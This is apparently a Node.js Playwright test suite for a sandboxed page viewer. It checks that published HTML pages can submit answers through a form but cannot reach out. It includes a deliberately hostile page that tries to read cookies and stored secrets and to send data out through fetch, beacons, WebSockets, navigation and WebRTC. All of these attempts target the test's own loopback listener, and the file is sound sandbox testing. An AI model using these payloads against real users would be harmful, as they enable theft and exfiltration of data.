// Answering a page, and what a hostile page can do. Every address that it tries is a listener of this test's own.

import assert from "node:assert/strict";
import { execSync } from "node:child_process";
import dgram from "node:dgram";
import { once } from "node:events";
import net from "node:net";
import { after, test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import { chromium } from "playwright-core";
import { assertAccessible, Installation } from "./support.mjs";

const kcap = await Installation.start();
after(() => kcap.stop());

const fields = [
  { id: "verdict", type: "choice", label: "Go ahead?", options: ["approve", "revise"], required: true },
  { id: "steps", type: "multi", options: ["schema", "<b>backfill</b>"] },
  { id: "confidence", type: "score" },
  { id: "dataset", type: "text", label: "Comment" },
];
const publish = async (html) => (await kcap.api("POST", "/api/artefacts", { title: "Migration", html, response_schema: { fields } })).artefact.artefact_id;
const inner = (page) => page.frameLocator("iframe").frameLocator("iframe");

/** Counts every connection and datagram that reaches it. */
async function listener(t) {
  const heard = { tcp: 0, udp: 0 };
  const tcp = net.createServer((socket) => {
    heard.tcp++;
    socket.destroy();
  });
  const udp = dgram.createSocket("udp4", () => heard.udp++);
  await Promise.all([once(tcp.listen(0, "127.0.0.1"), "listening"), once(udp.bind(0, "127.0.0.1"), "listening")]);
  t.after(() => [tcp, udp].forEach((server) => server.close()));
  return { heard, http: `http://127.0.0.1:${tcp.address().port}`, stun: `stun:127.0.0.1:${udp.address().port}` };
}

test("a page fills in the form, the person sends it, and the waiting agent hears", async (t) => {
  const message = JSON.stringify({ type: "kcap:answer", answers: { verdict: "approve", steps: ["<b>backfill</b>"] } });
  const id = await publish(`<a href="#end">Skip</a><a href="${kcap.url}/settings">Away</a><button onclick='parent.postMessage(${message}, "*")'>Looks good</button><p id="end">End`);
  const waiting = kcap.api("GET", `/api/artefacts/${id}/responses/wait?timeout_s=120`);
  const page = await kcap.open(t, "/pages", { expectedErrors: /directive 'webrtc'/ });
  await assertAccessible(page);
  await page.getByRole("link", { name: /Migration/ }).click();
  for (const name of ["Skip", "Away", "Looks good"]) await inner(page).getByText(name).click();
  await page.locator("[value=approve]:checked").waitFor();
  assert.equal((await kcap.api("GET", `/api/artefacts/${id}/results`)).answers, null);
  await page.getByLabel("confidence").fill("4");
  await page.getByLabel("Comment").fill("After the harvest");
  await assertAccessible(page);
  await page.getByRole("button", { name: "Send answer" }).click();
  const { outcome, answers } = await waiting;
  assert.deepEqual([outcome, answers], ["answered", { verdict: "approve", steps: ["<b>backfill</b>"], confidence: 4, dataset: "After the harvest" }]);
  await page.getByRole("button", { name: "Change answer" }).waitFor();
  await page.getByRole("button", { name: "Close to answers" }).click();
  await page.locator("[value=approve]:checked:disabled").waitFor();
});

const call = (stun) => `{ const peer = new RTCPeerConnection({ iceServers: [{ urls: '${stun}' }] }); peer.createDataChannel(''); peer.setLocalDescription(); }`;

const hostile = ({ http, stun }, leave) => `
<link rel="preconnect" href="${http}"><link rel="prefetch" href="${http}/p"><link rel="stylesheet" href="${http}/s">
<style>@import "${http}/i"; body { background: url(${http}/b) }</style>
<script type="speculationrules">{"prefetch": [{"urls": ["${http}/r"]}]}</script>
<img src="${http}/img"><img src="${kcap.url}/healthz?from=page"><video src="${http}/v" autoplay></video>
<iframe src="${http}/f"></iframe><object data="${http}/o"></object><script src="${http}/j"></script>
<form action="${http}/form" method="post"></form><a href="${http}/a" target="_top" ping="${http}/ping">Out</a>
<script>
const reads = {
  cookie: () => document.cookie, storage: () => localStorage.length, secret: () => top.localStorage.getItem("kcap-secret"),
  parent: () => parent.document.title, address: () => top.location.href,
  api: async () => (await fetch("${kcap.url}/api/sessions/listing?from=page", { credentials: "include", mode: "no-cors" })).type,
};
const sends = [
  () => fetch("${http}/fetch", { mode: "no-cors" }), () => navigator.sendBeacon("${http}/beacon"), () => import("${http}/m.js"),
  () => new WebSocket("${http.replace("http", "ws")}"), () => new EventSource("${http}/e"), () => open("${http}/popup"),
  () => new Worker("data:text/javascript,fetch('${http}/w')"), () => document.forms[0].submit(), () => document.links[0].click(),
  () => (top.location = "${http}/top"), () => (parent.location = "${http}/parent"), () => ${call(stun)},
  () => [parent, top].forEach((to) => to.postMessage({ type: "kcap:answer", answers: { verdict: "approve" }, send: true }, "*")),
];
(async () => {
  const read = [];
  for (const [name, attempt] of Object.entries(reads)) try { await attempt(); read.push(name); } catch {}
  await Promise.allSettled(sends.map(async (attempt) => attempt()));
  console.log("read: " + JSON.stringify(read));
  setTimeout(() => { console.log("leaving"); ${leave} }, 1500);
})();
</script>`;

/** A signed-in browser in which WebRTC works on loopback alone, and whose refused requests are no faults. */
async function exposed(t) {
  const executablePath = execSync("command -v chromium || command -v chromium-browser || command -v google-chrome").toString().trim();
  const browser = await chromium.launch({ executablePath, args: ["--allow-loopback-in-peer-connection", "--disable-features=WebRtcHideLocalIpsWithMdns"] });
  t.after(() => browser.close());
  const signedIn = await kcap.open(t, "/pages");
  return browser.newContext({ baseURL: kcap.url, storageState: await signedIn.context().storageState() });
}

test("a hostile page can read nothing and send nothing, in the viewer or by itself", async (t) => {
  const [outside, context] = [await listener(t), await exposed(t)];
  let tab = await context.newPage();
  const said = (start) => tab.waitForEvent("console", (line) => line.text().startsWith(start));
  const answered = [];
  context.on("response", (response) => response.url().includes("from=page") && answered.push(response.url()));
  const refresh = `document.head.insertAdjacentHTML("beforeend", '<meta http-equiv="refresh" content="0;${outside.http}/meta">')`;
  for (const [route, leave] of [["", `location = "${outside.http}/self"`], ["", `location = "${kcap.url}/settings?from=page"`], ["/frame", refresh]]) {
    const id = await publish(hostile(outside, leave));
    const [read] = await Promise.all([said("read: "), said("leaving"), tab.goto(`/pages/${id}${route}`)]);
    await tab.waitForTimeout(1000);
    assert.equal(read.text(), "read: []");
    assert.deepEqual([outside.heard, answered, context.pages().length], [{ tcp: 0, udp: 0 }, [], 1]);
    assert.equal(tab.url(), `${kcap.url}/pages/${id}${route}`);
    assert.equal((await kcap.api("GET", `/api/artefacts/${id}/results`)).answers, null);
  }

  // A nested frame has the WebRTC classes again. Chromium ends a page that uses them, so nothing here waits on the tab.
  const nested = `<iframe srcdoc="<script>console.log('calling'); setTimeout(() => ${call(outside.stun)}, 300)</script>"></iframe>`;
  const route = `/pages/${await publish(nested)}`;
  await Promise.all([said("calling"), tab.goto(route, { waitUntil: "commit" })]);
  await sleep(3000);
  assert.deepEqual(outside.heard, { tcp: 0, udp: 0 });

  // Outside the sandbox the same attempts are heard, so the silence above is the sandbox's doing.
  tab = await context.newPage();
  await tab.goto("/healthz");
  await tab.setContent(`<img src="${outside.http}">${nested}`, { waitUntil: "commit" });
  for (let tries = 0; tries < 300 && !(outside.heard.tcp && outside.heard.udp); tries++) await sleep(100);
  assert(outside.heard.tcp && outside.heard.udp, JSON.stringify(outside.heard));
});
